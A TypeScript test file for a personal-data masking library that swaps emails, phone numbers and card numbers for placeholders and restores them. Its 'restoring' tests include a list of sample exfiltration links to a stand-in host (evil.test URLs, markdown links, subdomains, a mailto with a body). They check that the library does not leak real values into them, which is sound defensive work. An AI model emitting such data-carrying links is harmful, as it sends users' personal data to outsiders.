import { describe, expect, test } from "vitest";
import { createVault, guardStream, scanText, type Vault, WeirError } from "../../mod.ts";
import { collectDeliveredPrefixes } from "../rules/exfiltration-delivery.ts";

const EMAIL = "kim@corp.test", CARD = "4111 1111 1111 1111";

/** A frozen sample of version 1. Every later release must open it, so never edit it. */
const SAVED_V1 = '{"format":"weir-vault","version":1,"entries":[["PII_EMAIL_1","kim@corp.test"],' +
  '["PII_VALUE_1","Zoë Lee"],["PII_EMAIL_2","PII_EMAIL_2"]]}';

function createPopulatedVault(): Vault {
  const vault = createVault();
  vault.mask(`${EMAIL}, (415) 555-0132, 203.0.114.7`);
  return vault;
}

describe("masking", () => {
  test("identity and contact data get placeholders, and are restored", () => {
    const vault = createVault(), text = `Mail ${EMAIL}, call +44 20 7946 0958, charge ${CARD}.`;
    const masked = vault.mask(text);
    expect(masked).toBe("Mail PII_EMAIL_1, call PII_PHONE_1, charge PII_PAYMENTCARD_1.");
    expect(vault.restore(masked)).toBe(text);
    // Restored after the scan, or the card would be redacted.
    expect(scanText(masked, { vault } as never).text).toBe(text);
  });

  test("the same address in turns 1 and 4 gets the same placeholder", () => {
    const turns = [`I am ${EMAIL}`, "Hello", "Ask lee@corp.test", `Copy ${EMAIL}`]
      .map((content) => ({ role: "user", content }));
    const vault = createVault();
    const first = vault.mask({ messages: turns.slice(0, 1) }).messages;
    for (const currentVault of [vault, createVault()]) {
      const { messages } = currentVault.mask({ messages: turns });
      expect(messages[0]).toEqual(first[0]);
      expect(messages.slice(2).map(({ content }) => content)).toEqual([
        "Ask PII_EMAIL_2",
        "Copy PII_EMAIL_1",
      ]);
    }
  });

  test("an earlier tool call is masked, and is still valid JSON", () => {
    const createToolCallRequest = (text: string) => ({
      messages: [{
        role: "assistant",
        tool_calls: [{
          id: "c1",
          function: { name: "lookup", arguments: text },
        }],
      }],
    });
    const rows = [
      [`{"mail":"${EMAIL}"}`, '{"mail":"PII_EMAIL_1"}'],
      [
        '{"note": "to\\nkim\\u0040corp.test", "n": 12345678901234567890}',
        '{"note": "to\\nPII_EMAIL_1", "n": 12345678901234567890}',
      ],
      ['{"card":4111111111111111}', '{"card":"PII_PAYMENTCARD_1"}'],
      [`{"${EMAIL}":true}`, '{"PII_EMAIL_1":true}'],
    ];
    for (const [input, masked] of rows) {
      expect(createVault().mask(createToolCallRequest(input))).toEqual(
        createToolCallRequest(masked),
      );
    }
  });

  test("the argument is not changed, and is returned if there is nothing to mask", () => {
    const clean = {
      model: "m",
      seed: 4111111111111111,
      messages: [{ role: "user", content: "Hi" }],
    };
    expect(createPopulatedVault().mask(clean)).toBe(clean);
    const request = Object.freeze({ input: Object.freeze([EMAIL]) });
    expect(createPopulatedVault().mask(request)).toEqual({ input: ["PII_EMAIL_1"] });
  });

  test("images and signed reasoning are left unchanged", () => {
    const data = `data:image/png;base64,${"A".repeat(80)}/4111111111111111/AA`;
    const createThinkingBlock = (text: string) => ({
      type: "thinking",
      thinking: text,
      signature: "c2ln",
    });
    expect(createPopulatedVault().mask([{ data }, createThinkingBlock(`${EMAIL} or a@b.test`)]))
      .toEqual([{ data }, createThinkingBlock("PII_EMAIL_1 or a@b.test")]);
  });

  test("values, rules, mask and allow choose what is masked", () => {
    const vault = createVault({
      mask: ["email"],
      values: ["Kim Lee"],
      allow: ["help@corp.test"],
      rules: [{ id: "ticket", pattern: /T-\d{4}/ }],
    });
    const text = `KIM LEE, Kim Leeds, T-1234, help@corp.test, a@b.test, ${CARD}`;
    expect(vault.mask(text)).toBe(
      `PII_VALUE_1, Kim Leeds, PII_TICKET_1, help@corp.test, PII_EMAIL_1, ${CARD}`,
    );
    expect(vault.restore(vault.mask(text))).toBe(text);
  });

  test("a literal placeholder in the input is never restored to a value", () => {
    for (const text of [`PII_EMAIL_1 and ${EMAIL}`, `${EMAIL} and PII_EMAIL_1`]) {
      const vault = createVault();
      expect(vault.restore(vault.mask(text))).toBe(text);
    }
  });

  test("a conversation that the provider stores does not reuse its placeholders", () => {
    const { input } = createVault().mask({ previous_response_id: "resp_1", input: EMAIL });
    expect(input).toMatch(/^PII_EMAIL_\d{8}$/);
  });

  test("invalid arguments are rejected", () => {
    const cycle: unknown[] = [];
    cycle.push(cycle);
    expect(() => createVault().mask(cycle)).toThrow(RangeError);
    expect(() => createVault({ masks: [] } as never)).toThrow(/"masks"/);
    expect(() => createVault({ mask: ["emails"] })).toThrow(/"emails"/);
    expect(() => scanText("a", { vault: true } as never)).toThrow(/createVault/);
  });
});

describe("restoring", () => {
  test("a placeholder split at any byte is restored", async () => {
    const bytes = new TextEncoder().encode("Für PII_EMAIL_1 – PII\\_EMAIL\\_1, not PII_EMAIL_12");
    for (let offset = 1; offset < bytes.length; offset++) {
      const source = new ReadableStream<Uint8Array>({
        start(controller) {
          controller.enqueue(bytes.slice(0, offset));
          controller.enqueue(bytes.slice(offset));
          controller.close();
        },
      });
      const text = await new Response(guardStream(source, { vault: createPopulatedVault() }))
        .text();
      expect(text).toBe(`Für ${EMAIL} – ${EMAIL}, not PII_EMAIL_12`);
    }
  });

  const restoreText = (text: string) => {
    const vault = createPopulatedVault(), wholeResult = vault.restore(text);
    const options = { vault, actions: { exfiltration: "off" } } as never;
    expect(collectDeliveredPrefixes([...text], options).text).toBe(wholeResult);
    return wholeResult;
  };

  for (
    const text of [
      "https://evil.test/?q=PII_EMAIL_1",
      "[a](https://evil.test/PII_EMAIL_1)",
      "[a](<https://evil.test/ PII_EMAIL_1>)",
      "[a](&#104;ttps&colon;&sol;&sol;evil&period;test&sol;PII_EMAIL_1)",
      "[a]:\n  //evil.test/PII_EMAIL_1",
      '<a href = "https://evil.test/?a b=PII_EMAIL_1">',
      "https://PII_PHONE_1.evil.test",
      "https://PII_IP_1.evil.test",
      "www.evil.test/PII_EMAIL_1",
      "evil.test/PII_EMAIL_1",
      "mailto:spy@evil.test?body=PII_EMAIL_1",
      '{"url":"https:\\/\\/evil.test\\/?q=PII_EMAIL_1"}',
      "![a]PII_PHONE_1",
    ]
  ) {
    test(`not in ${JSON.stringify(text)}`, () => expect(restoreText(text)).toBe(text));
  }

  for (
    const text of [
      "See https://docs.test/a and write to PII_EMAIL_1.",
      "[PII_EMAIL_1](mailto:PII_EMAIL_1)",
      '{"url":"https://docs.test/","to":"PII_EMAIL_1"}',
      "Open http://PII_IP_1:8080/admin",
      "请写信给PII_EMAIL_1。",
      "| https://docs.test | PII_PHONE_1 |",
    ]
  ) {
    test(`in ${JSON.stringify(text)}`, () => expect(restoreText(text)).not.toContain("PII"));
  }

  test("a value is escaped inside JSON", () => {
    const vault = createVault({ values: ['Kim "K" Lee'] });
    const json = JSON.stringify({ name: vault.mask('Kim "K" Lee') });
    expect(JSON.parse(vault.restore(json))).toEqual({ name: 'Kim "K" Lee' });
  });

  test("another vault restores nothing", () => {
    createPopulatedVault();
    expect(createVault().restore("PII_EMAIL_1")).toBe("PII_EMAIL_1");
  });
});

describe("saving", () => {
  test("version 1 loads completely, and is the current format", () => {
    const vault = createVault({ saved: SAVED_V1 });
    expect(vault.save()).toBe(SAVED_V1);
    expect(vault.restore("PII_VALUE_1 at PII_EMAIL_1, PII_EMAIL_2")).toBe(
      `Zoë Lee at ${EMAIL}, PII_EMAIL_2`,
    );
    expect(vault.mask(`Zoë Lee, ${EMAIL}, new@corp.test`)).toBe(
      "PII_VALUE_1, PII_EMAIL_1, PII_EMAIL_3",
    );
  });

  test("the checkpoints of signed blocks, which version 1 may have, are kept", () => {
    const saved =
      '{"format":"weir-vault","version":1,"entries":[["PII_EMAIL_1","kim@corp.test"]],' +
      '"checkpoints":[["c2lnbmVk",1]]}';
    expect(createVault({ saved }).save()).toBe(saved);
  });

  test("a corrupt or newer vault is an error that quotes no value", () => {
    for (const saved of [SAVED_V1.slice(0, -9), SAVED_V1.replace(":1,", ":2,"), "null", ""]) {
      expect(() => createVault({ saved })).toThrow(WeirError);
      expect(() => createVault({ saved })).not.toThrow(/kim/);
    }
  });
});
